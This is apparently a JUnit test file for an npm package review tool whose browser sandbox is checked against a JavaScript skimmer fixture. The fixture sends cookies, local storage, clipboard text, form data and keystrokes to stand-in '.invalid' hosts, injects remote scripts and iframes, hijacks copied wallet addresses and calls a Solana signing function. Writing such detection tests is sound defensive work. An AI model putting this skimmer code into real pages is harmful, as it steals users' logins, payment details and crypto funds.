package dev.behaviorlock.npm.review;

import static org.junit.jupiter.api.Assertions.assertEquals;

import dev.behaviorlock.api.NoticeKind;
import dev.behaviorlock.api.report.Report;
import java.util.List;
import java.util.Map;
import java.util.TreeMap;
import org.junit.jupiter.api.Test;

/** Code that waits for a page, with the real sandbox and the DOM library that we ship. */
class BrowserPersonaTest extends ExerciseFixture {
    private static final String IN_PAGE = "if (typeof document !== 'undefined') {\n";

    private static List<String> withRule(Report report, String name, String rule) {
        return of(report, name).stream()
                .filter(finding -> finding.contains(" " + rule + " "))
                .toList();
    }

    @Test
    void eachSecretOfThePageIsFollowedAlongEachWayOut() {
        update("skimmer", IDLE, IN_PAGE + """
                new Image().src = 'https://image.invalid/?' + btoa(document.cookie);
                window.onload = () => navigator.sendBeacon('//beacon.invalid', JSON.stringify(localStorage));
                document.addEventListener('paste', (event) => fetch('https://fetch.invalid/' + event.clipboardData.getData('text')));
                document.addEventListener('submit', (event) => { const request = new XMLHttpRequest(); request.open('POST', 'https://xhr.invalid');
                request.send(new FormData(event.target)); });
                document.addEventListener('keyup', (event) => new WebSocket('ws://socket.invalid').send(event.target.value));
                document.head.append(Object.assign(document.createElement('script'), { src: 'https://script.invalid/a.js' }));
                document.body.insertAdjacentHTML('beforeend', '<p><iframe src="https://frame.invalid"></iframe></p>');
                document.addEventListener('copy', () => navigator.clipboard.writeText('0x' + 'ab'.repeat(20)));
                solana.signAllTransactions([]);
                }""");
        Report report = review();

        Map<String, String> sent = new TreeMap<>();
        report.added().stream()
                .filter(finding -> finding.ruleId().id().equals("BL103"))
                .forEach(finding -> sent.put(
                        finding.behavior().target(),
                        finding.source().orElseThrow().line() + " "
                                + finding.behavior().decoys().stream()
                                        .filter(id -> id.startsWith("page:"))
                                        .toList()));
        assertEquals(
                Map.of(
                        "image.invalid:443", "2 [page:cookie]",
                        "beacon.invalid:443", "3 [page:storage]",
                        "fetch.invalid:443", "4 [page:clipboard]",
                        "xhr.invalid:443", "6 [page:card, page:password]",
                        "socket.invalid:80", "7 [page:password]"),
                sent);
        List<String> found = of(report, "skimmer");
        contains(found, "high BL310 text from the network index.js:8 new load of index.js as browser");
        contains(found, "high BL202 script.invalid index.js:8 new");
        contains(found, "high BL202 frame.invalid index.js:9 new");
        assertEquals(
                List.of(
                        "high BL805 clipboard to 0x" + "ab".repeat(20)
                                + " index.js:10 new copy event after load of index.js as browser",
                        "high BL805 signAllTransactions index.js:11 new load of index.js as browser"),
                withRule(report, "skimmer", "BL805"));
    }

    @Test
    void ordinaryUseOfAPageStaysQuiet() {
        String wraps = IN_PAGE
                + "const plain = fetch; window.fetch = (...args) => plain(...args); /* %s */ }\nexports.n = () => document.title + %<s;";
        update("instrumentation", wraps.formatted("1"), wraps.formatted("2"));
        update("own-origin", IDLE, IN_PAGE + """
                window.fetch ??= () => {};
                document.addEventListener('submit', (event) => fetch('/api', { method: 'POST', body: document.cookie + event.target.elements[1].value }));
                localStorage.setItem('theme', 'dark');
                document.body.innerHTML += '<img src="logo.png"><script src="/chunk.js"></script>';
                exports.copy = (text) => navigator.clipboard.writeText(text);
                exports.load = (src) => document.head.appendChild(Object.assign(document.createElement('script'), { src }));
                }""" + IDLE);
        update("page-only", "document.title = 'a';", "document.title = 'b';");
        Report report = review();

        assertEquals(
                List.of(NoticeKind.RESULTS_NOT_COMPARED.of()),
                exercised(report, "page-only").receipt().orElseThrow().leftOut());
        assertEquals(List.of(), of(report, "instrumentation"));
        assertEquals(List.of(), of(report, "own-origin"));
        assertEquals(
                List.of("browser"),
                exercised(report, "own-origin").receipt().orElseThrow().personas());
    }
}
